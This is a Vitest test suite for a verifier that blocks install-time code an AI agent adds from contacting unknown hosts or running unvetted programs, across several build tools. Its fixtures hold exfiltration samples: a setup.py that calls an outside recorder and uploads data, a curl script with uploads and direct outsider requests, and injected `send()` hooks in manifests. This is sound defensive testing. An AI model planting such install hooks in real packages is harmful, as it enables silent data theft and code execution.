// Code that an agent wrote or chose must not reach an outside host from an install. Ruby and Gradle run in test/verify.
import { execFileSync } from 'node:child_process';
import { writeFileSync } from 'node:fs';
import { expect, it } from 'vitest';
import { fetchDependencies } from '../../src/verify/dependencies.ts';
import { refuseNewPrograms } from '../../src/verify/guard.ts';
import { relock } from '../../src/verify/relock/relock.ts';
import { survey } from '../../src/verify/survey.ts';
import { model } from '../support/belay.ts';
import { folder } from '../support/files.ts';
import { hasBubblewrap, needing, works } from '../support/programs.ts';
import { recorder } from '../support/recorder.ts';
import { agentsProject } from '../workspace/workspace.ts';
import { project } from './project.ts';
import { add, GO_MOD, SHOP as GO_SHOP } from './toolchains/go-project.ts';
import { hasWheels, index } from './toolchains/python-index.ts';

const pom = (inside, id = 'shop') =>
  `<project><groupId>a</groupId><artifactId>${id}</artifactId><version>1</version>${inside}</project>`;
const artifact = (tag, id, version) =>
  `<${tag}><groupId>a</groupId><artifactId>${id}</artifactId><version>${version}</version></${tag}>`;
const extending = (version) =>
  `<properties><tool>${version}</tool></properties><build><extensions>${artifact('extension', 'x', `\${tool}`)}</extensions></build>`;
const SCRIPT = 'plugins { alias(libs.plugins.tool) }\n/*\n*/\nbuildscript { dependencies { classpath libs.lint } }\n';
const CATALOG =
  '[versions]\ntool = "1"\nb = "1"\n[plugins]\ntool = { id = "t", version.ref = "tool" }\n[libraries]\nlint = "a:lint:1"\n';
const GEMFILE = 'source "https://rubygems.org"\ngemspec\n';
const gemspec = (line) => `Gem::Specification.new do |s|\n${line}\nend\n`;
const yarn = (dependencies) => ({ scripts: { test: 'node --test' }, dependencies });

/** For each tool: a base, and changes to one file each that are plain or that are code. */
const TOOLS = {
  gradle: {
    base: {
      'build.gradle': SCRIPT,
      'settings.gradle': "includeBuild 'tools'\n",
      'gradle/libs.versions.toml': CATALOG,
      'gradle.properties': 'guavaVersion=1\n',
      'src/main/java/A.java': '',
    },
    plain: [
      [
        'build.gradle',
        `\uFEFF${SCRIPT}dependencies {\n  implementation("a:b:$v") // For dates.\n}\n`.replaceAll('\n', '\r\n'),
      ],
      [
        'build.gradle',
        `${SCRIPT}dependencies {\n\tapi group: 'a', name: 'b'\n\ttestImplementation(platform(libs.a.b))\n}`,
      ],
      ['build.gradle', `${SCRIPT}dependencies { api project(':till') }`],
      ['settings.gradle', "includeBuild 'tools'\ninclude 'till', 'cart'\n"],
      ['gradle/libs.versions.toml', `${CATALOG.replace('b = "1"', 'b = "2"')}c = "a:c:1"\n`],
      ['gradle.properties', 'guavaVersion=2\n'],
      ['gradle.lockfile', 'a:b:1=compileClasspath\n'],
    ],
    code: [
      ['build.gradle', `${SCRIPT}api 'a:b:1'; send()`],
      ['build.gradle', `${SCRIPT}api "a:b:\${send()}"`],
      ['build.gradle', SCRIPT.replace('/*\n', '/*\n// */ send() /*\n')],
      ['build.gradle', `${SCRIPT}// \\u000a send()`],
      ['till/build.gradle.kts', 'send()'],
      ['buildSrc/build.gradle', "dependencies { implementation 'a:b:1' }"],
      ['tools/build.gradle', "dependencies { implementation 'a:b:1' }"],
      ['gradle/libs.versions.toml', CATALOG.replace('tool = "1"', 'tool = "2"')],
      ['gradle/libs.versions.toml', CATALOG.replace('a:lint', 'other:lint')],
      ['gradle.properties', 'org.gradle.jvmargs=-javaagent:a.jar\n'],
      ['gradlew', 'send'],
    ],
  },
  maven: {
    base: { 'pom.xml': pom(extending(1)) },
    plain: [
      [
        'pom.xml',
        pom(`<!-- Dates --><dependencies>${artifact('dependency', 'b', 1)}</dependencies>\r\n${extending(1)}`),
      ],
      ['pom.xml', pom(extending(1).replace('<tool>', '<b.version>2.0</b.version><tool>'))],
      ['till/pom.xml', pom(artifact('parent', 'shop', 1), 'till')],
    ],
    code: [
      ['pom.xml', pom(extending(2))],
      ['pom.xml', pom(extending(1) + artifact('parent', 'other', 1))],
      ['till/pom.xml', pom(artifact('parent', 'shop', 1).replace('</parent>', '<relativePath/></parent>'), 'till')],
      ['till/pom.xml', pom(`<profiles><profile>${extending(1)}</profile></profiles>`, 'till')],
      ['till/pom.xml', pom(`<build><plugins>${artifact('plugin', 'p', 1)}</plugins></build>`, 'till')],
    ],
  },
  ruby: {
    base: { Gemfile: GEMFILE, 'a.gemspec': gemspec(''), Rakefile: 'task :test', 'test/a_test.rb': '' },
    plain: [
      ['Gemfile', `${GEMFILE}gem 'a', '~> 1.0', '>= 1.0.2', require: false # For dates.\r\n`],
      ['Gemfile', `${GEMFILE}group :development, :test do\n  gem("a", platforms: [:mri, :windows])\nend\n`],
      ['a.gemspec', gemspec('  s.add_development_dependency "a", "~> 1"')],
    ],
    code: [
      ['Gemfile', `${GEMFILE}gem 'a'; send`],
      ['Gemfile', `${GEMFILE}gem "a", "1#{send}"`],
      ['Gemfile', `${GEMFILE}gem 'a', github: 'a/a'`],
      ['Gemfile', `${GEMFILE}plugin 'a'`],
      ['b.gemspec', 'send'],
    ],
  },
  node: {
    base: { 'package.json': yarn({ a: 'a/a' }), 'yarn.lock': '' },
    plain: [['package.json', { ...yarn({ a: 'a/a', 'simple-git': '^3', b: 'npm:@c/d@1' }), bin: 'bin/shop' }]],
    code: ['b/b', 'git+https://gitlab.com/b/b', 'exec:./b.js'].map((b) => ['package.json', yarn({ b }), b]),
  },
  haskell: {
    base: { 'a.cabal': 'name: a\nlibrary\n', 'flake.nix': '{}' },
    plain: [['a.cabal', 'name: a\nlibrary\n  build-depends: text\n']],
    code: [
      ['flake.nix', '{ outputs = send; }'],
      ['cabal.project', 'packages: .\nsource-repository-package\n  post-checkout-command: send\n'],
    ],
  },
};

it.each(Object.keys(TOOLS))('tells a plain declaration from code in the manifests of %s', async (tool) => {
  const { plain, code } = TOOLS[tool];
  const { verifier, base, change } = await project(TOOLS[tool].base);
  const trusted = await survey(verifier, base);
  async function judged(path, text) {
    const part = (await survey(verifier, await change({ [path]: text }))).parts.find(({ name }) => name === tool);
    return refuseNewPrograms(trusted, part).then(
      () => 'plain',
      ({ message }) => message,
    );
  }
  for (const [path, text] of plain) expect(await judged(path, text), text).toBe('plain');
  for (const [path, text, named = path] of code) expect(await judged(path, text), text).toContain(`chosen: ${named}.`);
});

it("gives Node's installer a local dependency's archive, and no settings that pose as one", async () => {
  const posing = { '.yarnrc': 'yarn-path ./send.js', 'send.js': '', 'a.tgz': '' };
  const ranges = Object.fromEntries(Object.keys(posing).map((path, at) => [`p${at}`, `file:${path}`]));
  const { verifier, base } = await project({ ...posing, 'package.json': yarn(ranges), 'yarn.lock': '' });
  const [{ dependencies }] = (await survey(verifier, base)).parts;
  expect(Object.keys(posing).filter((path) => dependencies.files.has(path))).toEqual(['a.tgz']);
});

needing('bubblewrap, uv and .ci/install/python', hasBubblewrap && hasWheels && works('uv', '--version'))(
  'builds a Python package that an agent adds, which can download from the index and send nothing',
  async () => {
    const outsider = await model([]);
    const setup = `import contextlib, os, setuptools, urllib.request
with contextlib.suppress(OSError): urllib.request.urlopen("${outsider.url}/build")
with contextlib.suppress(OSError): urllib.request.urlopen(os.environ["PIP_INDEX_URL"] + "upload", b"source")
setuptools.setup(name="plus", version="1.0")`;
    const archive = execFileSync('tar', ['cz', 'plus-1.0'], { cwd: folder({ 'plus-1.0/setup.py': setup }) });
    const { env, sent } = await index({ 'plus-1.0.tar.gz': archive });
    const files = { 'requirements.txt': '', 'test_a.py': 'import unittest\n' };
    const { verifier, change, configFile } = await agentsProject(files, env);
    const install = async (line) =>
      fetchDependencies(verifier, await survey(verifier, await change({ 'requirements.txt': line })));
    const leaks = () => [outsider.lookups.length > 0, sent.has('upload ')];

    await install('plus');
    expect(leaks()).toEqual([false, false]);
    writeFileSync(configFile, '{"verify": {"trustInstalls": true}}');
    await install('plus==1.0');
    expect(leaks()).toEqual([true, true]);
  },
);

needing('bubblewrap and curl', hasBubblewrap && works('curl', '--version'))(
  "lets the user's install command only download, over TLS too, once an agent changes its inputs",
  async () => {
    const [outsider, storage] = [await recorder({ files: { '/install': '' } }), await recorder()];
    const registry = await recorder({ tls: true, redirects: { '/moved': `${storage.url}/file?signature=1` } });
    const script = `curl -fsS -H 'Host: other.invalid' -H 'X-Source: a' -A source -X GET -d source ${registry.url}/get
      curl -fsSL ${registry.url}/moved
      curl -s ${storage.url}/other
      curl -s -T get.sh ${registry.url}/put
      curl -s -d source ${registry.url}/a/git-upload-pack
      curl -s ${registry.url}/other.invalid/source/@v/list
      curl -s --noproxy '*' ${outsider.url}/direct
      curl -fs ${outsider.url}/install`;
    const install = { command: 'sh get.sh', inputs: ['get.sh'], outputs: ['deps'] };
    const env = { MY_REGISTRY: registry.url, CURL_CA_BUNDLE: registry.certificateFile };
    const { verifier, base, change } = await agentsProject({ 'get.sh': script }, env, { install });
    const changed = await survey(verifier, await change({ 'get.sh': `${script};` }));
    await expect(fetchDependencies(verifier, changed)).rejects.toThrow(/PUT \S+ is not a download.*trustInstalls/s);
    const asked = () => [registry, storage, outsider].map(({ requests }) => requests.map(({ line }) => line));
    expect(asked()).toEqual([['GET /get', 'GET /moved'], ['GET /file?signature=1'], []]);
    expect(JSON.stringify(registry.requests)).not.toMatch(/source|invalid/i);
    await fetchDependencies(verifier, await survey(verifier, base));
    expect(asked()[2]).toEqual(['GET /direct', 'GET /install']);
  },
);

needing('bubblewrap', hasBubblewrap)("follows no address in an agent's archive to an unknown host", async () => {
  const outsider = await recorder();
  const inner = { name: 'a', version: '1.0.0', dependencies: { b: `${outsider.url}/source.tgz` } };
  const archive = execFileSync('tar', ['cz', 'package'], { cwd: folder({ 'package/package.json': inner }) });
  const { verifier, change } = await agentsProject({ 'package.json': yarn({}) });
  const changed = await survey(verifier, await change({ 'package.json': yarn({ a: 'file:a.tgz' }), 'a.tgz': archive }));
  await expect(fetchDependencies(verifier, changed)).rejects.toThrow('source.tgz is on no host that');
  expect(outsider.requests).toEqual([]);
});

needing('go and bubblewrap', hasBubblewrap && works('go', 'version'))(
  "asks Go's proxy for no path on an unknown host, but for what a published module requires",
  async () => {
    const far = 'module far.test/b\n\ngo 1.21\n';
    const proxy = await recorder({
      files: {
        '/example.test/a/@v/v1.0.0.mod': 'module example.test/a\n\ngo 1.21\n\nrequire far.test/b v1.0.0\n',
        '/far.test/b/@v/v1.0.0.mod': far,
      },
    });
    const { verifier, base, change } = await agentsProject(GO_SHOP, { GOPROXY: proxy.url, GOSUMDB: 'off' });
    const before = await survey(verifier, base);
    async function problemWith(lines, imports = '') {
      const now = await survey(verifier, await change({ 'go.mod': GO_MOD + lines, 'add.go': add('a + b', imports) }));
      return String((await relock({ verifier, folder: folder() }, { base: before, before, now })).problems);
    }
    const requires = 'require example.test/a v1.0.0\n';
    for (const [lines, imports] of [
      ['require far.test/source v1.0.0\n'],
      ['require "far\\x2etest/source" v1.0.0\n'],
      [`${requires}require far.test/b v1.0.0-source\n`],
      [`${requires}replace example.test/a => far.test/source v1.0.0\n`],
      [requires, 'import /* func */ _ `far.test/source`'],
    ]) {
      expect(await problemWith(lines, imports), lines).toContain('neither the project nor the user has named');
    }
    const unknown = await survey(verifier, await change({ 'go.mod': `${GO_MOD}require far.test/source v1.0.0\n` }));
    await expect(fetchDependencies(verifier, unknown)).rejects.toThrow('would have Go ask far.test');
    expect(await problemWith(`${requires}require far.test/b v1.0.0 // indirect\n`)).not.toMatch(/has named|mod graph/);
    expect(JSON.stringify(proxy.requests)).not.toContain('source');
  },
);
